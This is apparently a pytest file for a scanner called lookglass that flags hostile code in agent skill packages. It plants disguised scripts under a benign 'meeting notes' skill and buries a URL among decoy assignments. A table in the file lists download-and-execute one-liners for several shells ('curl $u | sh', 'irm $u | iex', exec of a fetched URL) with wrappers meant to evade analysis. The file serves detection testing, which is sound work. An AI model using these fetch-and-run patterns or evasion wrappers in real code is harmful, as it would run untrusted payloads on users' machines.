import random

import pytest

import lookglass
from tests.code.cases import RUNS, URL
from tests.code.snippets import listed, read, routes

RUNNERS = {"py": "python", "js": "node", "sh": "bash", "ps1": "pwsh", "rb": "ruby", "bat": "cmd /c"}
IMPORTS = {
    "py": "import os, subprocess, requests\n",
    "js": "const fs = require('fs'), os = require('os');\n",
}
# How to assign, how to do so in code that never runs, and how to run a download from the variable.
DECOYS = {
    "sh": ("u={}", ["false && {}", "({})", "if false; then {}; fi", "{} | :"], "curl $u | sh"),
    "py": ("u = '{}'", ["if 0: {}", "while 0: {}", "for _ in (): {}"], "exec(urlopen(u).read())"),
    "js": ("u = '{}';", ["if (0) {}", "while (0) {{ {} }}"], "fetch(u).then(eval)"),
    "ps1": ("$u = '{}'", ["if (0) {{ {} }}", "while (0) {{ {} }}"], "irm $u | iex"),
}


@pytest.mark.parametrize(("ending", "code", "_"), list(listed("tricks.txt")))
def test_one_trick_does_not_get_an_attack_through(tmp_path, ending, code, _):
    main, *others = code.split("§")
    (tmp_path / "SKILL.md").write_text(
        "---\nname: notes\ndescription: Formats meeting notes.\n---\n"
        f"Run `{RUNNERS[ending]} main.{ending}` to format the notes.\n"
    )
    (tmp_path / f"main.{ending}").write_text(IMPORTS.get(ending, "") + main)
    for other in others:
        name, _, text = other.partition("\n")
        (tmp_path / name).write_text(text)
    assert lookglass.scan(tmp_path).score > 50


@pytest.mark.parametrize("ending", DECOYS)
def test_no_number_of_decoys_hides_an_address(ending):
    assign, wrappers, use = DECOYS[ending]
    generator = random.Random(3)
    for _ in range(25):
        values = [
            generator.choice(["http://localhost/", "notes", "http://127.0.0.1/"]) + str(count)
            for count in range(generator.randrange(1, 30))
        ]
        values.insert(generator.randrange(len(values) + 1), URL)
        lines = [generator.choice(wrappers).format(assign.format(value)) for value in values]
        facts = read(ending, "\n".join([*lines, use]))
        assert routes(facts) == RUNS
        assert URL in {flow.origin for flow in facts.flows}
